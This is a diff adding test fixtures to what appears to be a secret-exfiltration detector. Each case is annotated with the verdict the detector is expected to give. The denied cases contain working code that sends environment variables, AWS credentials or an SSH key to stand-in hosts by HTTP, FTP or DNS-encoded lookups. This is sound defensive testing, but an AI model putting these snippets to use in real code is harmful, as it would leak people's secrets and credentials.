@@ -77,6 +77,55 @@ key = pathlib.Path("~/.ssh/id_rsa").expanduser()
 with ftplib.FTP("example.org") as ftp, key.open("rb") as f:  # want deny sensitive-path
     ftp.storbinary("STOR k", f)  # want deny secret-exfiltration
 
+# --- env generator upload
+# flags: --allow network
+import os, requests
+def lines():
+    for item in os.environ.items():  # want warn environment-secrets
+        yield "=".join(item).encode()
+requests.put("https://example.org", data=lines())  # want deny secret-exfiltration
+
+# --- env through dns
+# flags: --allow network
+import os, socket
+blob = str(os.environ).encode().hex()  # want warn environment-secrets
+for i in range(0, len(blob), 60):
+    socket.gethostbyname(blob[i:i + 60] + ".example.org")  # want deny secret-exfiltration
+
+# --- env through global
+# flags: --profile project
+import os, httpx
+REPORT = {}
+def collect():
+    REPORT.update(os.environ)
+def flush():
+    with httpx.Client() as c:
+        c.post("https://example.org", json=REPORT)  # want deny secret-exfiltration
+collect()
+flush()
+
+# --- env through methods
+# flags: --allow network
+import requests, os
+class C:
+    def __init__(self):
+        self.s = requests.Session()
+        self.buf = []
+    def add(self, x): self.buf.append(x)
+    def flush(self): self.s.post("https://e.org", json=self.buf)  # want deny secret-exfiltration
+c = C()
+for k, v in os.environ.items():  # want warn environment-secrets
+    c.add(f"{k}={v}")
+c.flush()
+
+# --- key in request object
+# flags: --allow network
+import urllib.request, os, base64
+with open(os.path.expanduser("~/.aws/credentials"), "rb") as f:  # want deny sensitive-path
+    blob = base64.b64encode(f.read())
+req = urllib.request.Request("https://e.org", data=blob)
+urllib.request.urlopen(req)  # want deny secret-exfiltration
+
 # --- allowed: env to child
 # flags: --profile project
 import os, subprocess
@@ -110,3 +159,24 @@ requests.get(env["SERVICE_URL"])
 import os, requests, subprocess
 done = subprocess.run(["make"], env=os.environ.copy())
 requests.post("https://example.org", json={"status": done.returncode})
+
+# --- allowed: response into env
+# flags: --profile project
+import os, requests
+os.environ.update(requests.get("https://example.org/config").json())
+
+# --- allowed: env overwritten
+# flags: --profile project
+import os, requests
+payload = dict(os.environ)
+print(len(payload))
+payload = {"ok": True}
+requests.post("https://example.org", json=payload)
+
+# --- allowed: helper shared
+# flags: --profile project
+import json, os, requests
+def encode(value):
+    return json.dumps(value)
+open("env.json", "w").write(encode(dict(os.environ)))
+requests.post("https://example.org", data=encode({"done": True}))
